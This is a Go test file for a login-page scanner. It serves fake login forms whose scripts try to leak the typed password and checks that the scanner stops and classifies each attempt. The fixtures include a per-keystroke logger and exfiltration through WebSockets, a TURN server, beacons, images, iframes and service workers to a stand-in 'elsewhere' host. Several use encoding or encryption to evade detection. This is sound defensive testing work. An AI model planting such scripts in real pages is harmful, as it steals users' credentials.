package visit

import (
	"encoding/base64"
	"encoding/hex"
	"encoding/pem"
	"fmt"
	"io"
	"maps"
	"net"
	"net/http"
	"net/http/httptest"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/coder/websocket"
	"pgregory.net/rapid"

	"horcrux/internal/swapscan/scan"
)

func TestNoSpellingOfThePasswordIsCleared(t *testing.T) {
	var known vocabulary
	known.add(`fetch("/api/token?kind=login&at=" + Date.now()) // 0 1 2 3 4 5 6 7 8 9 a b c d e f x y 4821`, "2", "4", "8", "1")
	known.add(`post(base + "/v2/en/keys", {version: 3})`)
	literal := map[string][]string{"address:": {"/api/v2/en/keys"}, "body:version": {"3"}}
	if unknown := known.unknown(literal, leniency{literals: true}); unknown != nil {
		t.Errorf("a script's own text is not cleared for %q", unknown)
	}
	allow := leniency{literals: true, crumbs: maxCrumbs}
	now := time.Now()
	needed := map[string][]string{"address:": {"/api/token"}, "url:kind": {"login", "{username}", "2"}, "url:at": {markTime(fmt.Sprint(now.UnixMilli()), now)}}
	if unknown := known.unknown(needed, allow); unknown != nil {
		t.Errorf("not cleared for %q", unknown)
	}
	rapid.Check(t, func(t *rapid.T) {
		password := []byte(rapid.StringMatching(`4821|[2-9]{4,12}|[A-Z][a-z]@[A-Za-z2-9]{13}`).Draw(t, "password"))
		for _, spelling := range [][]string{
			{string(password)}, {hex.EncodeToString(password)}, {base64.StdEncoding.EncodeToString(password)},
			{fmt.Sprintf("% x", password)}, {fmt.Sprintf("%d", password)}, strings.Split(string(password), ""),
		} {
			if known.unknown(map[string][]string{"body:kind": spelling}, allow) == nil {
				t.Errorf("cleared %q", spelling)
			}
		}
	})
}

// witness serves a login for each script, and keeps all else that reaches it.
type witness struct {
	scripts map[string]string
	mu      sync.Mutex
	got     []string
}

const witnessedForm = `<form onsubmit="event.preventDefault(); send(user.value, pass.value)"><h1>Log in</h1>
	<input name=user id=user><input name=pass id=pass type=password><button>Log in</button></form><script>
	const hide = (text) => [...text].map((c) => (c.charCodeAt(0) ^ 5).toString(16)).join(""), ws = "wss://" + location.host;
	const elsewhere = location.origin.replace("127.0.0.1", "localhost");
	const post = (url, body) => fetch(url, {method: "POST", body: JSON.stringify(body)});`

func (w *witness) note(text string) {
	w.mu.Lock()
	defer w.mu.Unlock()
	w.got = append(w.got, text)
}

func (w *witness) ServeHTTP(out http.ResponseWriter, r *http.Request) {
	if script, ok := w.scripts[r.URL.Path[1:]]; ok {
		out.Header().Set("Content-Type", "text/html")
		fmt.Fprint(out, witnessedForm+script+"</script>")
		return
	}
	body, _ := io.ReadAll(r.Body)
	w.note(r.URL.String() + r.Header.Get("Cookie") + r.Header.Get("Sec-WebSocket-Protocol") + string(body))
	if r.Header.Get("Upgrade") == "" {
		out.Header().Set("Access-Control-Allow-Origin", "*")
		fmt.Fprint(out, "granted")
		return
	}
	socket, err := websocket.Accept(out, r, nil)
	for err == nil {
		if _, body, err = socket.Read(r.Context()); err == nil {
			w.note(string(body))
			err = socket.Write(r.Context(), websocket.MessageText, []byte("challenge"))
		} else {
			w.note(err.Error()) // with the reason for closing
		}
	}
}

func TestThePasswordStaysInTheBrowser(t *testing.T) {
	t.Parallel()
	// No page has any business with this listener.
	bystander, err := net.Listen("tcp", "127.0.0.1:0")
	if err != nil {
		t.Fatal(err)
	}
	defer bystander.Close()
	cases := map[string]struct {
		script, outcome string
		delivered       scan.Delivery
	}{
		"every-way-out": {strings.ReplaceAll(`const open1 = new WebSocket(ws + "/a"), open2 = new WebSocket(ws.replace("127.0.0.1", "localhost"));
			pass.onkeydown = (e) => fetch("/secret?key=" + e.key);
			function send(user, pass) {
				const secret = "secret" + hide(pass), url = "/" + secret, peer = new RTCPeerConnection({iceServers: [{urls: "turn:ELSEWHERE?transport=tcp", username: secret, credential: "x"}]});
				open1.send(secret); open2.close(1000, secret); new WebSocket(ws + url); new WebSocket(ws + "/a", secret);
				peer.createDataChannel(""); peer.setLocalDescription(); new WebTransport("https://ELSEWHERE" + url).ready.catch(() => {});
				navigator.sendBeacon(url); new Image().src = url; new EventSource(url); new Worker(url); navigator.serviceWorker.register(url); open(url);
				document.body.insertAdjacentHTML("beforeend", "<link rel=preconnect href=//ELSEWHERE><link rel=prefetch href=" + url + "><iframe src=" + url + "></iframe>");
				document.cookie = "c=" + secret; fetch("/a"); setTimeout(() => post("/in?" + pass, user), 1000);
			}`, "ELSEWHERE", bystander.Addr().String()), "compatible", scan.NotDelivered},
		"token-first": {`let count = 0;
			const send = async (user, pass) => (await (await post("/token", {user, count: ++count})).text()) == "granted" && post("/in", {user, pass})`,
			"compatible", scan.NotDelivered},
		"signed": {`const send = (user, pass) => post("/in", {user, pass, signature: hide(Math.random() + pass + Date.now())})`, "password_signed", scan.NotDelivered},
		"nonce":  {`const send = (user, pass) => post("/in", {user, pass, nonce: crypto.randomUUID() + hide(new Date().toJSON())})`, "Proven:true", scan.NotDelivered},
		"nonce-beside-a-timer": {`let submissions = 0; pass.onchange = () => ++submissions == 3 && addEventListener("submit", () => Math.random(), {capture: true, once: true});
			const send = (user, pass) => post("/in", {user, pass, nonce: crypto.getRandomValues(new Uint8Array(16)).toHex()})`, "Proven:true", scan.NotDelivered},
		"nonce-behind-a-dialog": {`document.body.insertAdjacentHTML("beforeend", "<div role=dialog id=trap tabindex=-1 hidden>It failed.<button>OK</button></div>");
			addEventListener("focusin", () => trap.focus());
			const send = (user, pass) => post("/in", {user, pass, nonce: crypto.randomUUID()}).then(() => trap.hidden = false)`, "Proven:true", scan.NotDelivered},
		"both-ciphered": {`const padded = (text) => hide(performance.now().toFixed(1) + text).padEnd(99, 0);
			const send = (user, pass) => post(elsewhere + "/secret", {username: padded(user), password: padded(pass)})`, "neither", scan.NotDelivered},
		"challenge-on-a-socket": {`function send(user, pass) { const s = new WebSocket(ws + "/a");
			s.onopen = () => s.send("hello " + user); s.onmessage = () => s.send("secret " + user + " " + pass) }`, "websocket", scan.NotDelivered},
		"score-first": {`const send = async (user, pass) => (await post("/score", crypto.getRandomValues(new Uint32Array(9)).join(""))).ok && post("/in", {user, pass})`,
			"compatible", scan.PossiblyDelivered},
		"score-amid-heartbeats": {`setInterval(() => fetch("/tick"), 100);
			const send = async (user, pass) => (await post("/score", crypto.getRandomValues(new Uint32Array(9)).join(""))).ok && post("/in", {user, pass})`,
			"compatible", scan.PossiblyDelivered},
		"score-once": {`let busy;
			const send = async (user, pass) => !busy && (busy = true) &&
				(await post(elsewhere + "/score", crypto.getRandomValues(new Uint32Array(9)).join(""))).ok && post("/in", {user, pass})`,
			"compatible", scan.PossiblyDelivered},
		"hash-once": {`let busy; const send = (user, pass) => !busy && (busy = true) && post(elsewhere + "/secret", {user, hash: hide(pass)})`,
			"password_not_seen", scan.NotDelivered},
		"hash-when-idle": {`let busy;
			const send = (user, pass) => !busy && (busy = true) && post(elsewhere + "/secret", hide(user + pass)).finally(() => busy = false)`,
			"password_not_seen", scan.NotDelivered},
		"score-for-a-number": {`user.inputMode = "numeric"; const send = () => post("/secret", hide(performance.now() + "ms since the start"))`,
			"neither", scan.NotDelivered},
		"hidden": {`async function send(user, pass) { const cipher = {name: "RSA-OAEP", modulusLength: 512, publicExponent: new Uint8Array([1, 0, 1]), hash: "SHA-1"};
			const sealed = await crypto.subtle.encrypt(cipher, (await crypto.subtle.generateKey(cipher, false, ["encrypt", "decrypt"])).publicKey, new TextEncoder().encode(pass));
			post(elsewhere + "/secret", new Uint8Array(sealed).toHex()) }`, "password_not_seen", scan.NotDelivered},
		"form-that-goes": {`function send(user, pass) { post("/in", {user, pass, nonce: crypto.randomUUID()}); document.body.innerHTML = "Wait." }`,
			"Proven:false", scan.NotDelivered},
		"hash-by-script": {`const send = (user, pass) => import("/secret?" + new URLSearchParams({user, hash: hide(pass)}))`,
			"username_only", scan.NotDelivered},
		"hash-in-bytes": {`const s = new WebSocket(ws + "/a"), send = (user, pass) => s.send(new TextEncoder().encode("secret " + user + " " + hide(pass)))`,
			"username_only", scan.NotDelivered},
		"hash-by-the-form": {`const send = (_, text) => (pass.value = hide(text), Object.assign(pass.form, {action: "/secret", method: "post"}).submit())`,
			"username_only", scan.NotDelivered},
		"hash-amid-ballast": {`const send = (user, pass) => post("/secret", {user, ballast: "user ".repeat(3e5), hash: hide(pass)})`,
			"password_not_seen", scan.NotDelivered},
		"hash-twice": {`let left = 2; const send = (user, pass) => (post("/secret", {user, hash: hide(pass)}), --left || document.forms[0].remove())`,
			"username_only", scan.NotDelivered},
		"after-a-preflight": {`const send = (user, pass) => fetch(elsewhere + "/in", {method: "PUT", body: JSON.stringify({user, pass})})`,
			"compatible", scan.NotDelivered},
		"three-letters": {`const send = (user, pass) => post("/secret", {user, letters: [pass[1], pass[4], pass[6]]})`, "password_not_seen", scan.NotDelivered},
		"analytics":     {`const send = () => post("/collect", {event: "refused"})`, "nothing_sent", scan.NotDelivered},
	}
	w := &witness{scripts: map[string]string{}}
	for name, c := range cases {
		w.scripts[name] = c.script
	}
	server := httptest.NewTLSServer(w)
	defer server.Close()
	b := newBenchWith(t, findChrome(t), func(s *scan.Settings) {
		s.TrustedCertificates = string(pem.EncodeToMemory(&pem.Block{Type: "CERTIFICATE", Bytes: server.Certificate().Raw}))
	})
	go func() {
		if conn, err := bystander.Accept(); err == nil {
			w.note("a secret connection")
			conn.Close()
		}
	}()
	together(t, slices.Collect(maps.Keys(cases)), func(t *testing.T, name string) {
		r := b.visit(t, scan.Site{URL: server.URL + "/" + name}, nil)
		if got := fmt.Sprintf("%s %+v", r.Reason, r.Verdict); !strings.Contains(got, cases[name].outcome) || r.PasswordDelivered != cases[name].delivered {
			t.Errorf("got %s, delivered %s", got, r.PasswordDelivered)
		}
	})
	w.mu.Lock()
	defer w.mu.Unlock()
	for _, got := range w.got {
		if strings.Contains(got, "secret") || strings.HasPrefix(got, "/in") {
			t.Errorf("the server got %s", got)
		}
	}
}
